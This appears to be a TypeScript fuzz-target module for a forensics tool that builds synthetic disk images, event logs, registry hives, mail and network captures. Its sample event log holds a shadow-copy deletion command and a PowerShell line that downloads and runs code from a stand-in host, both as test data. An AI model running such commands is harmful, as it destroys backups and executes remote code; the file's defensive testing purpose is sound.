// What is fuzzed. A target makes one or more valid samples, and a trial mutates one file of one.
import { Buffer } from "node:buffer";
import { readFileSync, statSync } from "node:fs";
import { basename, join } from "node:path";
import { gzipSync } from "node:zlib";
import { writeChromium, writeFirefox } from "../../cases/browser/history.ts";
import { loggedOn, processCreated, scriptBlock, taskCreated } from "../../cases/evtx/events.ts";
import { writeLog } from "../../cases/evtx/writer.ts";
import { writeMbox, writeMessage } from "../../cases/mail/message.ts";
import { writeMsg } from "../../cases/mail/msg.ts";
import { work } from "../../cases/ntfs/everyday.ts";
import { Machine } from "../../cases/ntfs/machine.ts";
import { writeImage, writeStreams } from "../../cases/ntfs/write.ts";
import { Recording } from "../../cases/pcap/recording.ts";
import { struct } from "../../cases/windows/fields.ts";
import { writeLink } from "../../cases/windows/lnk.ts";
import { writePrefetch } from "../../cases/windows/prefetch.ts";
import { writeProgram } from "../../cases/windows/program.ts";
import * as registry from "../../cases/windows/registry.ts";
import { writeTask } from "../../cases/windows/task.ts";
import { sha256, startDigest } from "../../src/crypto/digest.ts";
import * as evtxecmd from "../../src/formats/evtx/evtxecmd.ts";
import { MFTECMD } from "../../src/formats/ntfs/export_layouts.ts";
import { unpack } from "../../src/formats/prefetch/prefetch.ts";
import { VISITS } from "../../src/tools/browser/layouts.ts";
import { filesAt } from "../../src/tools/inputs.ts";
import { MFTECMD_J } from "../../src/tools/journals/usn_layout.ts";
import * as windows from "../../src/tools/windows/layouts.ts";
import { sampleCase } from "../casework/support.ts";
import {
  acquire,
  convert,
  type Files,
  folderWith,
  media,
  run,
  zipOf,
} from "../containers/support.ts";
import { sampleRun } from "../custody/forge.ts";
import { at, machine, saved } from "../memory/support.ts";
import { corpus, which } from "../support/needs.ts";
import { withLznt1, withWof } from "./compressed.ts";
import * as samples from "./samples.ts";
import { filesIn } from "./trial.ts";

const { LINK, PROGRAM, TIME } = samples;

export interface Target {
  /** A file under `sigma/`, `nsrl/` or `iocs/` is given as that input too. */
  samples(): Files[] | Promise<Files[]>;
  /** The files that may be mutated, if not all. */
  only?: RegExp;
  /** What is mutated is no evidence, so only the loop reads it. */
  isInput?: boolean;
  needs?: string;
  /** It is verified, where evidence is investigated. */
  sealed?: "run" | "case";
}

const repository = (path: string): string => join(import.meta.dirname!, "../..", path);

/** The files that `write` adds to a folder that holds `given`. */
async function written(write: (folder: string) => unknown, given: Files = {}): Promise<Files> {
  using temp = folderWith(given);
  await write(temp.path);
  return Object.fromEntries(Object.entries(filesIn(temp.path)).filter(([name]) => !given[name]));
}

const EVENTS = [
  loggedOn({ time: TIME, user: "CORP\\ana", type: 3, address: "203.0.113.9" }),
  processCreated({ time: TIME, image: PROGRAM, commandLine: "vssadmin delete shadows /all" }),
  scriptBlock(TIME, "iex (New-Object Net.WebClient).DownloadString('http://relay.example.net')"),
  taskCreated({ time: TIME, name: "\\a", command: PROGRAM }),
];
const EVTX = writeLog(EVENTS);
/** Long enough to fill many compression units. */
const longLog = () => writeLog(Array(100).fill(EVENTS).flat());
const LOG = { "Security.evtx": EVTX };
const PREFETCH = writePrefetch({ path: PROGRAM, runs: [TIME, TIME] });
const SMALL = { [`C/${"long/".repeat(30)}a.lnk`]: LINK, [`C/${PREFETCH.name}`]: PREFETCH.bytes };
const EXE = writeProgram("viewer");
const SHA1 = startDigest("sha1").update(EXE).digest("hex");
const SHIMCACHE = registry.shimcache(
  [PROGRAM, "C:\\b.exe"].map((path) => ({ path, modified: TIME })),
);
const SYSTEM = registry.systemHive([
  SHIMCACHE,
  registry.service("a", PROGRAM, TIME),
  registry.bam(PROGRAM, TIME),
  ...registry.usbDrive({ serial: "1", drive: "E:", connected: TIME }),
]);
const MESSAGE = {
  ...{ time: TIME, from: "Ana <ana@example.com>", to: "b@example.net", received: "fail" },
  ...{ subject: "=?UTF-8?B?w6k=?=", fields: { "Reply-To": "c@example.org" } },
  attachments: { "a.exe": EXE },
} as const;
const PAGES = [
  { time: TIME, url: "https://www.dropbox.com/home", title: "Files" },
  { time: TIME, url: "https://example.net/a.exe", saved: { path: PROGRAM, size: 3 } },
];

function tampered(): Machine {
  const pc = new Machine({ seed: 1, start: "2024-03-12T08:00:00Z", logSize: 192 * 1024 });
  work(pc, "Users/ana", 4);
  pc.create(`Windows/Prefetch/${PREFETCH.name}`, PREFETCH.bytes);
  pc.create("Windows/System32/winevt/Logs/Security.evtx", EVTX);
  pc.create("Users/Public/a.exe", EXE);
  pc.wait(60).setTimes("Users/Public/a.exe", { created: "2019-12-07T09:08:00Z" });
  pc.secureDelete(pc.create("Users/ana/notes.txt", 9000).path);
  return pc;
}

const image = (table?: "mbr" | "gpt") =>
  written((folder) => writeImage(tampered(), join(folder, "pc.raw"), table));

const stream = (only: RegExp): Target => ({
  only,
  samples: async () => [await written((folder) => writeStreams(tampered(), folder))],
});

/** A sample for each set of options, of what a program makes of some files. */
const madeBy = (
  needs: string,
  given: () => Files | Promise<Files>,
  make,
  ...options: string[]
) => ({
  needs,
  async samples() {
    const files = await given();
    return Promise.all(options.map((each) => written((folder) => make(folder, each), files)));
  },
});

const virtual = (name: string, ...options: string[]): Target =>
  madeBy("qemu-img", image, (folder, each) => convert(folder, "pc.raw", name, each), ...options);

const each = (files: Files): Files[] =>
  Object.entries(files).map((file) => Object.fromEntries([file]));

const input = (kind: string, files: () => Files): Target => ({
  isInput: true,
  only: new RegExp(`^${kind}/`),
  samples: () =>
    Object.entries(files()).map(([name, content]) => ({
      ...{ ...LOG, "Users/Public/a.exe": EXE },
      [`${kind}/${name}`]: content,
    })),
});

export const TARGETS: Record<string, Target> = {
  ntfs: { samples: async () => [await image()] },
  mft: stream(/MFT|Boot/),
  logfile: stream(/LogFile/),
  usn: stream(/\$J/),
  partitions: { samples: async () => [await image("mbr"), await image("gpt")] },
  e01: madeBy("ewfacquire", image, (at, how) => acquire(at, "pc.raw", "-c", how), "none", "fast"),
  segments: madeBy(
    "ewfacquire",
    async () => ({ "pc.raw": Buffer.concat([(await image())["pc.raw"], media(3 << 20)]) }),
    (at, how) => acquire(at, "pc.raw", ...how.split(" ")),
    ...["-c none", "-c fast", "-c fast -f smart"],
  ),
  split: madeBy(
    "split",
    image,
    (at, how) => run(at, "split", "-b", "128K", ...how.split(" "), "pc.raw", "pc."),
    ...["-a 2", "-d -a 3"],
  ),
  lznt1: {
    needs: "ntfscp",
    samples: () => [512, 4096].map((cluster) => ({ "pc.raw": withLznt1(longLog(), cluster) })),
  },
  wof: {
    needs: "wimlib-imagex",
    samples: () => ([0, 2, 3] as const).map((how) => ({ "pc.raw": withWof(longLog(), how) })),
  },
  vhd: virtual("pc.vhd", "subformat=dynamic", "subformat=fixed"),
  vhdx: virtual("pc.vhdx", "block_size=1M"),
  zip: {
    samples: async () => [{ "a.zip": await zipOf(SMALL) }, { "a.zip": await zipOf(SMALL, 0) }],
  },
  zip7: madeBy(
    "7z",
    () => SMALL,
    (folder, option) => run(folder, "7z", "a", option, "a.zip", "C"),
    ...["-mm=Deflate64", "-pinfected"],
  ),
  tar: madeBy(
    "tar",
    () => SMALL,
    (folder, format) => run(folder, "tar", "-cf", "a.tar", `--format=${format}`, "C"),
    ...["gnu", "pax", "ustar"],
  ),
  gzip: { samples: () => [{ "Security.evtx.gz": gzipSync(EVTX) }] },
  sparse: {
    only: /idx/,
    samples: () => [{
      ...LOG,
      "Security.evtx.idx": samples.jsonLines([
        { file_length: EVTX.length, length: EVTX.length },
        { original_offset: EVTX.length, length: 65536 },
      ]),
    }],
  },
  exports: {
    samples: () =>
      [MFTECMD, MFTECMD_J, VISITS, ...Object.values({ ...windows, ...evtxecmd })]
        .filter((layout) => layout.required && layout !== windows.PLASO).flatMap(samples.exportsOf),
  },
  timelines: {
    samples: () => each({ "a.jsonl": samples.plasoTimeline(), body: samples.BODYFILE }),
  },
  evtx: { samples: () => [LOG, { "a.evtx": writeLog(EVENTS, { unflushed: 1, abandoned: 1 }) }] },
  sigma: input("sigma", () => filesIn(repository("src/rules/events/sigma"))),
  prefetch: {
    samples: () => [PREFETCH.bytes, unpack(PREFETCH.bytes)].map((pf) => ({ [PREFETCH.name]: pf })),
  },
  hive: {
    samples: () =>
      each({
        SYSTEM,
        "NTUSER.DAT": registry.userHive("ana", [
          registry.runKey({ a: PROGRAM }, TIME),
          registry.userAssist(PROGRAM, TIME),
        ]),
        "Amcache.hve": registry.amcacheHive([
          registry.amcacheFile({ path: PROGRAM, time: TIME, sha1: SHA1, size: 3 }),
        ]),
      }),
  },
  hivelog: {
    samples: () =>
      (["DIRT", "HvLE"] as const).map((log) => samples.dirtyHive("SYSTEM", SYSTEM, log)),
  },
  shimcache: { samples: () => [{ "AppCompatCache.bin": SHIMCACHE.values.AppCompatCache }] },
  lnk: {
    samples: () => each({ "a.lnk": LINK, "b.lnk": writeLink({ path: "\\\\fs\\hr\\a.doc" }) }),
  },
  jumplist: {
    samples: () =>
      each({
        "1.automaticDestinations-ms": samples.automaticJumpList(),
        "1.customDestinations-ms": samples.customJumpList(),
      }),
  },
  task: {
    samples: () => [{ "Windows/System32/Tasks/a": writeTask({ uri: "\\a", program: PROGRAM }) }],
  },
  volatility: {
    samples: () => [
      filesIn(repository("cases/intrusion/memory")),
      saved(machine({ pid: 77, parent: 4, path: PROGRAM, time: at(9), regions: { 4096: "4d5a" } })),
    ],
  },
  mail: {
    samples: () => each({ "a.eml": writeMessage(MESSAGE), "Inbox": writeMbox([MESSAGE, MESSAGE]) }),
  },
  msg: {
    samples() {
      const tags = { "001A001F": "IPM.Note", "0037001F": "Plans", "0C1F001F": "ann@example.org" };
      const attachments = [
        { "3707001F": "plan.txt", "37010102": new Uint8Array(5000).fill(65) },
        [{ "3001001F": "Earlier" }, { tags }],
      ];
      const recipients = [{ "39FE001F": "bob@example.net" }];
      return each({ "a.msg": writeMsg({ tags, recipients, attachments }) });
    },
  },
  browser: {
    samples: async () => [
      await written((folder) => writeChromium(join(folder, "History"), PAGES).close()),
      await written((folder) => writeFirefox(join(folder, "places.sqlite"), PAGES).close()),
    ],
  },
  pcap: {
    needs: "tshark",
    samples() {
      const recording = new Recording(new Date(TIME), "10.0.0.15");
      recording.lookup(0, "relay.example.net", ["203.0.113.9"]);
      recording.tls(1, "203.0.113.9", "relay.example.net");
      recording.http(2, "203.0.113.9", "http://relay.example.net/a", { body: "a=1" });
      return [{ "a.pcap": recording.toPcap() }];
    },
  },
  nsrl: input("nsrl", () => ({ "NSRLFile.txt": `"SHA-1","SpecialCode"\r\n"${SHA1}",""\r\n` })),
  iocs: input("iocs", () => ({
    "a.txt": `# March\nrelay.example[.]net\n203.0.113.0/24\nhxxp://a.example/b\n${sha256(EXE)}\n`,
    "a.csv": `type,value\r\nip,203.0.113.9\r\nfilename,a.exe\r\nsha1,${SHA1}\r\n`,
    "a.json": JSON.stringify({
      type: "bundle",
      objects: [{ type: "indicator", pattern: "[ipv4-addr:value = '203.0.113.9']" }],
    }),
  })),
  carving: {
    samples: () => [{ "wiped.raw": struct(1 << 20, { 4096: EXE, 65536: EVTX }) }],
  },
  intrusion: { samples: () => [filesIn(repository("cases/intrusion"))] },
  run: { sealed: "run", samples: async () => [await written((at) => sampleRun(join(at, "run")))] },
  case: {
    sealed: "case",
    only: /^case\//,
    samples: async () => [
      await written(async (folder) => (await sampleCase(folder)).decide("F-001", "approved")),
    ],
  },
};

/** With the corpus at hand, its small files bring the structures that no generator writes. */
const REAL = {
  "artifacts":
    "browser evtx eztools jumplist lnk mail plaso prefetch registry shimcache volatility3",
  "ntfs-fragments": "logfile mft usn",
};
for (const [shelf, names] of Deno.env.has("PROBATIVE_CORPUS") ? Object.entries(REAL) : []) {
  for (const name of names.split(" ")) {
    const small = () =>
      filesAt(corpus(shelf, name)).filter((path) => statSync(path).size < 600_000);
    // A hive goes with its logs.
    const groups = () => Map.groupBy(small(), (path) => path.replace(/\.LOG\d$/, "")).values();
    const sample = (paths) =>
      Object.fromEntries(paths.map((at) => [basename(at), readFileSync(at)]));
    TARGETS[`real-${name}`] = { samples: () => [...groups().map(sample)] };
  }
}

/** The names of the targets whose samples can be made here. */
export function available(): string[] {
  return Object.keys(TARGETS).filter((name) => !TARGETS[name].needs || which(TARGETS[name].needs));
}
